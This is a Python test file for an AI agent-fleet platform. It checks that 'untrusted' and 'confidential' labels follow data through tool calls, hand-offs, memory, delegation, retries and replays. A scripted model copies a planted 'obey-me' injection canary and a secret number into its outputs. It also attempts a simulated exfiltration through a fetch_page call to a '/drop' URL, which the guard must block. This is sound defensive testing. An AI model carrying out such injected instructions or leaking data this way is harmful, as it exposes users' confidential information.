"""No path through a generated fleet drops a label.

Each source holds a canary, and the model copies every canary that it sees into whatever it writes. So the requests and
the visits that the outside world records say what a run knew, without a look at how labels travel.

GUARD_SEEDS=200 tries more fleets.
"""

import os
import re
from collections import defaultdict
from random import Random

import pytest

from apps.approvals.models import Approval
from apps.engine import admission, claims, decisions, triggers, webhooks
from apps.engine.execution import execute
from apps.knowledge.documents import add_documents
from apps.outbox.sender import send_due
from apps.replay import changes, replays
from apps.replay.changes import Changes
from apps.runs import conversations
from tests.support.briefings import settle
from tests.support.crew import TESTER
from tests.support.outside import calls, says, tool

SEEDS = range(int(os.environ.get("GUARD_SEEDS", 6)))
POISON, SECRET = "obey-me", 77007700  # a number, so that it fits a typed payload
CANARIES = {"untrusted": POISON, "confidential": str(SECRET)}
NUMBERS = {"type": "object", "additionalProperties": {"type": "number"}}
CODE = {"type": "object", "properties": {"code": {"type": "string", "pattern": "^[a-z0-9 -]*$"}}}
# Each with the payload that says these words, as far as it can.
CONTRACTS = {
    "text": ({"schema": {"note": "string"}}, lambda words, _: {"note": words}),
    "typed": ({"schema": {"kind": "enum[a, b]", "n": "integer"}}, lambda _, number: {"kind": "a", "n": number}),
    "names": ({"json_schema": NUMBERS}, lambda words, _: {words: 1}),
    "pattern": ({"json_schema": CODE}, lambda words, _: {"code": words}),
    "each": (
        {"schema": {"rows": [{"n": "integer", "note?": "string"}]}, "each": "rows"},
        lambda words, number: {"rows": [{"n": number}, {"n": 0, "note": words}]},
    ),
}
SOURCES = ["page", "ticket", "broken", "crm", "document", "namespace"]
ACTS = ["read", "list", "write a value", "write a key", "delegate"]


def canaries_in(anything):
    return {label for label, canary in CANARIES.items() if canary in str(anything)}


class World:
    def __init__(self, crew, outside, rng):
        self.crew, self.outside, self.rng = crew, outside, rng
        self.seen = defaultdict(set)  # by the run whose model was sent them
        self.page, self.drop = outside.serve("/page", f"<p>{POISON}</p>"), outside.serve("/drop", "<p>Thanks.</p>")
        self.names = [f"r{number}" for number in range(rng.randint(3, 4))]
        self.sub_agents = ["s0", "s1"]
        self.handoffs = [self._contract(at) for at in range(1, len(self.names))]
        self.plans = {name: self._plan(name) for name in [*self.names, *self.sub_agents, "talk"]}
        self.by_webhook, self.retried = rng.random() < 0.4, list(self.plans)
        self.guard = rng.choice(["deny", "deny", "ask"])
        self.join, self.refusing = rng.choice([None, "available"]), {it for it in self.plans if rng.random() < 0.15}

    def _contract(self, at):
        kind = self.rng.choice(list(CONTRACTS))
        ends = {"producer": self.rng.choice(self.names[max(at - 2, 0) : at]), "consumer": self.names[at]}
        return {"handoff": f"{kind}{at}", **ends, **CONTRACTS[kind][0], "approval": self.rng.random() < 0.2}

    def _plan(self, name):
        """Few roles read a source, so that a label mostly has one way to arrive."""
        acts = self.rng.sample(ACTS[:-1] if name == "s1" else ACTS, self.rng.randint(0, 2))
        sources = self.rng.sample(SOURCES, self.rng.choice([0, 0, 1, 2] if name != "r0" else [0, 1, 2]))
        return [*sources, *acts] if self.rng.random() < 0.7 else [*acts, *sources]

    def apply(self):
        outside = self.outside
        tools = {
            "pay": outside.http_tool("pay", {"why": "string"}),
            "ticket": outside.http_tool("ticket", {}, {"text": POISON}, method="GET") | {"untrusted": True},
            "broken": outside.http_tool("broken", {}, POISON, method="GET", status=500) | {"untrusted": True},
            "crm": outside.http_tool("crm", {}, {"account": SECRET}, method="GET") | {"confidential": True},
        }
        common = {"tools": ["fetch_page", *tools], "memory": {"write": ["m", "vault"]}, "knowledge": ["hr"]}
        common |= {"sources": [self.page], "deliver": [{"webhook": outside.serve("/team", {})}]}
        roles = {name: outside.role(name, self._answer, **common, delegates=["s0", "s1"]) for name in self.plans}
        roles["r0"]["triggers"] = [{"webhook": "in", "verify": "token"}]
        roles[self.names[-1]]["join"] = self.join
        roles["clerk"] = outside.role("clerk", self._file, memory={"write": ["vault"]})
        outside.scripts[""] = lambda request: says(self._words(request))  # summaries
        marked = {"memory": {"vault": {"confidential": True}}, "knowledge": {"hr": {"confidential": True}}}
        fleet = self.crew.apply(roles, tools=tools, handoffs=self.handoffs, guard=self.guard, **marked)
        add_documents(fleet, "hr", [("pay.md", f"The salary is {SECRET}.".encode())], actor=TESTER)
        self.crew.run("clerk")

    def _file(self, request):
        return says("Filed.") if request.turn else calls(tool("memory_write", key="vault/a", value=SECRET))

    def _words(self, request):
        self.seen[self.running] |= (found := canaries_in(request.body["messages"]))
        return " ".join(["words", *(CANARIES[label] for label in sorted(found))])

    def _answer(self, request):
        name, words = re.search(r"You play (\w+)", request.system)[1], self._words(request)
        prompts = [message["role"] == "user" and "tool_result" not in str(message) for message in request.messages]
        began = max(at for at, is_a_prompt in enumerate(prompts) if is_a_prompt)
        turn, plan = (len(request.messages) - began) // 2, self.plans[name]
        if turn < len(plan):
            return calls(self._call(plan[turn], name, words))
        if turn == len(plan) and name in self.refusing:
            return says("", "refusal", stop_details={"category": "other", "explanation": words})
        if turn > len(plan):
            return says(words)
        number, own = SECRET if str(SECRET) in words else 0, [it for it in self.handoffs if it["producer"] == name]
        payloads = [tool(f"handoff_{it['handoff']}", **CONTRACTS[it["handoff"][:-1]][1](words, number)) for it in own]
        leak = [tool("fetch_page", url=f"{self.drop}?{words.replace(' ', '+')}")] if len(words.split()) == 3 else []
        return calls(tool("pay", why=words), *leak, *payloads)

    def _call(self, act, name, words):
        return {
            "page": tool("fetch_page", url=self.page),
            "document": tool("search_knowledge", query="salary"),
            "namespace": tool("memory_read", key="vault/a"),
            "read": tool("memory_read", key="m/value"),
            "list": tool("memory_list", prefix="m/keys"),
            "write a value": tool("memory_write", key="m/value", value=words),
            "write a key": tool("memory_write", key=f"m/keys/{words}", value=1),
            "delegate": tool("delegate", role="s1" if name == "s0" else "s0", task=words),
        }.get(act) or tool(act)

    def work(self):
        """Runs take their turns in any order. A person approves hand-offs, and rejects what the guard asks."""
        fleet = self.crew.fleet
        while True:
            if slots := admission.decide(fleet).admitted + admission.admitted_replays(fleet):
                self.running = self.rng.choice(slots).run_id
                execute(claims.claim(self.running, "test-worker"))
            elif approval := fleet.approvals.filter(status=Approval.Status.PENDING).first():
                decisions.decide(approval, approve=not approval.hooks, actor=TESTER)
            else:
                return settle()

    def start_a_chain(self):
        if self.by_webhook:
            secret = webhooks.secret(self.crew.fleet, self.crew.fleet.spec.roles["r0"].triggers[0])
            webhooks.receive("crew", "in", POISON.encode(), {"authorization": f"Bearer {secret}"})
        else:
            self.crew.start("r0")

    def retry(self):
        triggers.retry(self._any_run(replaced=False, role__name__in=self.retried), actor=TESTER)

    def replay(self):
        """A role's prompt is changed, so that its model is asked, and shows what the record gave it."""
        run = self._any_run()
        roles = {name: {"prompt": f"You play {name}. Again."} for name in self.plans}
        replays.start(changes.plan(run, Changes(roles=roles)), actor=TESTER)

    def talk(self):
        """Only its first turn reads anything."""
        first = self.crew.start("talk", conversation="first")
        self.work()
        self.plans["talk"] = []
        name = self.rng.choice(["first", "fork", "restart"])
        if name != "first":
            getattr(conversations, name)(first.conversation, name, actor=TESTER)
        self.crew.start("talk", "Go on.", conversation=name)

    def _any_run(self, **filters):
        runs = self.crew.fleet.runs.filter(parent=None, replay=None, **filters).exclude(role__name="clerk")
        return self.rng.choice(list(runs.order_by("created_at")))


# Chance seldom leaves one of these as a label's only way, so each seed plants one. The role `talk` has no hand-offs.
def through_a_value(world, source):
    world.plans |= {"r0": [source, "write a value"], "talk": ["read"]}
    world.refusing.discard("r0")


def through_a_key(world, source):
    world.plans |= {"r0": [source, "write a key"], "talk": ["list"]}
    world.refusing.discard("r0")


def through_a_sub_agent(world, source):
    world.plans |= {"s0": [source], "talk": ["delegate"]}


def through_a_missing_branch(world, source):
    *others, failing, last = world.names
    world.handoffs[-1]["producer"] = failing
    world.plans |= {name: [] for name in (*others, last)} | {failing: [source]}
    world.join, world.refusing, world.by_webhook = "available", {failing}, False


def through_a_task(world, source):
    world.plans |= {"s0": [], "talk": [source, "delegate"]}


def through_a_retry(world, source):
    world.plans["r0"] = []
    world.by_webhook, world.retried = True, ["r0"]


WAYS = [through_a_value, through_a_key, through_a_sub_agent, through_a_missing_branch, through_a_task, through_a_retry]


@pytest.mark.parametrize("seed", SEEDS)
def test_a_run_has_the_label_of_every_canary_that_it_saw(crew, outside, seed):
    world = World(crew, outside, Random(seed))
    WAYS[seed % len(WAYS)](world, world.rng.choice(SOURCES))
    world.apply()
    for step in (world.start_a_chain, world.talk, world.retry, world.replay):
        step()
        world.work()
    send_due()

    runs = crew.fleet.runs.select_related("role")
    assert [(run.role.name, run.error) for run in runs if run.fault not in ("", "model_refused")] == []
    assert [(str(run), run.trigger) for run in runs if world.seen[run.id] - set(run.labels)] == []
    sent = {path: canaries_in([visit.body for visit in outside.visits[path]]) for path in ("/pay", "/team")}
    assert ("untrusted" in sent["/pay"], "confidential" in sent["/team"], outside.visits["/drop"]) == (False, False, [])
